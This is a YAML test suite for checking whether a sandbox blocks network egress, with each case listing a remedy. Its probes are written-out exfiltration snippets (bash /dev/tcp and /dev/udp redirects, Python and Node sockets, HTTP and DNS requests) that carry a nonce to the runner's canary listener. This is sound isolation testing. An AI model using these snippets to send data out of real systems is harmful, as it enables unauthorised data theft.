version: 1
suite: network
category: exfiltration
description: The payload carries a nonce out by each channel, and the runner's listener is the judge.

x-breach: &reported {stdout: {contains: 'BREACH:'}}
x-remedies:
  - &net Use a network namespace with only loopback.
  - &fds Close every descriptor above 2 before starting the program (close_range).
  - &sock Leave host sockets out of the mount namespace; a read-only mount does not stop a connection.
  - &family Allow only the socket families that programs need, in a seccomp filter.

defaults: {bare: true}

cases:
  - id: network-isolation
    title: A TCP connection to the runner's listener fails
    property: NW02
    severity: critical
    remedy: *net
    probe:
      language: python
      canary: tcp
      code: |
        import socket
        host, port = CANARY.rsplit(":", 1)
        socket.create_connection((host, int(port)), 5).send(CARGO.encode())

  - id: tcp
    title: A runtime's own TCP client does not reach the host
    property: NW02
    severity: critical
    remedy: *net
    probe: {canary: tcp}
    matrix:
      - language: bash
        code: 'echo "$CARGO" >"/dev/tcp/${CANARY%:*}/${CANARY#*:}"'
      - language: javascript
        code: |
          const [host, port] = CANARY.split(":");
          require("net").connect(port, host).end(CARGO).resume();

  - id: http-exfiltration
    title: An HTTP request by urllib does not arrive
    property: NW02
    severity: critical
    remedy: *net
    probe:
      language: python
      canary: tcp
      code: |
        import urllib.request
        direct = urllib.request.build_opener(urllib.request.ProxyHandler({}))
        direct.open(f"http://{CANARY}/{CARGO}", timeout=5)

  - id: http-post
    title: An HTTP upload by Node does not arrive
    property: NW02
    severity: critical
    remedy: *net
    probe:
      language: javascript
      canary: tcp
      code: |
        require("http").request(`http://${CANARY}/${CARGO}`, { method: "POST" }, (reply) => reply.resume()).end(CARGO);

  - id: udp
    title: A UDP datagram does not reach the host
    property: NW03
    severity: high
    remedy: *net
    probe: {canary: udp}
    matrix:
      - language: bash
        code: 'echo "$CARGO" >"/dev/udp/${CANARY%:*}/${CANARY#*:}"'
      - language: python
        code: |
          import socket
          host, port = CANARY.rsplit(":", 1)
          socket.socket(type=socket.SOCK_DGRAM).sendto(CARGO.encode(), (host, int(port)))
      - language: javascript
        code: |
          const [host, port] = CANARY.split(":");
          const client = require("dgram").createSocket("udp4");
          client.send(CARGO, port, host, () => client.close());

  - id: tcp-ipv6
    title: TCP over IPv6 does not reach the host
    property: NW04
    severity: critical
    remedy: *net
    probe:
      language: bash
      canary: tcp6
      code: 'echo "$CARGO" >"/dev/tcp/::1/${CANARY##*:}"'

  - id: udp-ipv6
    title: UDP over IPv6 does not reach the host
    property: NW04
    severity: high
    remedy: *net
    probe:
      language: bash
      canary: udp6
      code: 'echo "$CARGO" >"/dev/udp/::1/${CANARY##*:}"'

  - id: mapped-address
    title: An IPv4 address written as IPv6 does not reach the host
    property: NW05
    severity: high
    remedy: *net
    requires: [ipv6]
    probe: {file: ../../payloads/c/network.c, args: [mapped_address], canary: tcp}

  - id: unspecified-address
    title: '0.0.0.0 does not reach the host'
    property: NW05
    severity: high
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [unspecified_address], canary: tcp}

  - id: tcp-beyond-loopback
    title: TCP does not reach the decoy host's other address
    property: NW06
    severity: critical
    remedy: *net
    probe:
      language: bash
      canary: lan_tcp
      code: 'echo "$CARGO" >"/dev/tcp/${CANARY%:*}/${CANARY#*:}"'

  - id: udp-beyond-loopback
    title: UDP does not reach the decoy host's other address
    property: NW06
    severity: high
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [datagram], canary: lan_udp}

  - id: dns-query
    title: A DNS query does not reach the resolver
    property: NW08
    severity: high
    remedy: *net
    probe:
      language: python
      canary: dns
      code: |
        import socket
        host, port = CANARY.rsplit(":", 1)
        question = b"\x20" + CARGO.encode() + b"\x07invalid\0" + b"\0\1\0\1"
        socket.socket(type=socket.SOCK_DGRAM).sendto(b"\0\1\1\0\0\1" + bytes(6) + question, (host, int(port)))

  - id: dns-lookup
    title: A lookup by the system's resolver carries nothing out
    property: NW08
    severity: high
    remedy: *net
    requires: [arena]
    probe:
      language: python
      canary: dns
      code: import socket; socket.getaddrinfo(CARGO + ".invalid", None, socket.AF_INET)

  - id: proxy
    title: No proxy that the environment names leads to a host that was not promised
    property: NW21
    severity: critical
    remedy: Give the proxy a list of allowed hosts, and state it under `hosts`; or offer no proxy.
    probe: {file: ../../payloads/python/egress.py, args: [any_proxy], canary: internet}

  - id: resolver-socket
    title: The host resolver's socket (a decoy) gets nothing
    property: NW10
    severity: high
    remedy: *sock
    requires: [arena]
    probe:
      file: ../../payloads/c/network.c
      args: [local_stream]
      canary: unix
      at: /run/systemd/resolve/io.systemd.Resolve

  - id: datagram-sockets
    title: No datagram socket of the host gets anything, wherever it is shown
    property: NW10
    severity: high
    remedy: *sock
    requires: [arena]
    probe: {file: ../../payloads/python/search.py, args: [send], canary: unix_datagram, at: '$EVERYWHERE/decoy-socket'}

  - id: icmp
    title: An ICMP echo does not reach the host
    property: NW11
    severity: high
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [echo_request], canary: icmp}

  - id: raw-packet
    title: A hand-built packet does not reach the host
    property: NW12
    impact: egress
    severity: high
    remedy: *net
    requires: [arena]
    probe: {file: ../../payloads/c/network.c, args: [raw_datagram], canary: udp}

  - id: raw-socket
    title: No raw socket can be made
    property: NW12
    severity: medium
    remedy: Drop CAP_NET_RAW.
    probe: {file: ../../payloads/c/syscalls.c, args: [socket_of, 2, 3, 17], breach: *reported, anywhere: true}

  - id: packet-socket
    title: No packet socket can be made
    property: NW12
    severity: medium
    remedy: Drop CAP_NET_RAW.
    requires: [packet_sockets]
    probe: {file: ../../payloads/c/syscalls.c, args: [socket_of, 17, 2, 0], breach: *reported, anywhere: true}

  - id: multicast
    title: A multicast datagram does not reach the host
    property: NW13
    severity: medium
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [datagram], canary: multicast}

  - id: broadcast
    title: A broadcast does not reach the host
    property: NW13
    severity: medium
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [datagram], canary: broadcast}

  - id: vsock
    title: No vsock socket can be made (none is connected)
    property: NW14
    severity: high
    remedy: *family
    requires: [vsock]
    probe: {file: ../../payloads/c/syscalls.c, args: [socket_of, 40, 1, 0], breach: *reported, anywhere: true}

  - id: inbound
    title: The host cannot connect to the payload
    property: NW15
    severity: high
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [accept_call], canary: inbound}

  - id: inherited-connection
    title: A connection that the launcher has open carries nothing
    property: NW16
    severity: high
    remedy: *fds
    probe:
      language: bash
      canary: socket_fd
      code: echo "$CARGO" >&"$CANARY"

  - id: multipath-tcp
    title: Multipath TCP does not reach the host
    property: NW17
    severity: high
    remedy: *net
    requires: [mptcp]
    probe: {file: ../../payloads/c/network.c, args: [multipath], canary: tcp}

  - id: tcp-fast-open
    title: TCP fast open, which never calls connect, does not reach the host
    property: NW17
    severity: high
    remedy: *net
    requires: [tcp_fast_open]
    probe: {file: ../../payloads/c/network.c, args: [fast_open], canary: tcp}

  - id: reconfigure
    title: The host's interfaces cannot be reconfigured
    property: NW18
    severity: high
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [reconfigure], canary: interface}

  - id: routes
    title: There is no address or route beyond loopback (nothing is sent)
    property: NW01
    severity: high
    remedy: *net
    probe: {file: ../../payloads/c/network.c, args: [addresses], canary: lan, breach: *reported, anywhere: true}

  - id: core-dumps
    title: No core dump can carry memory out
    property: NW23
    severity: low
    remedy: Set the hard RLIMIT_CORE to 1, which also stops a dump that is piped to a program.
    requires: [core_dumps]
    probe: {file: ../../payloads/c/privileges.c, args: [core_dumps], breach: *reported, anywhere: true}
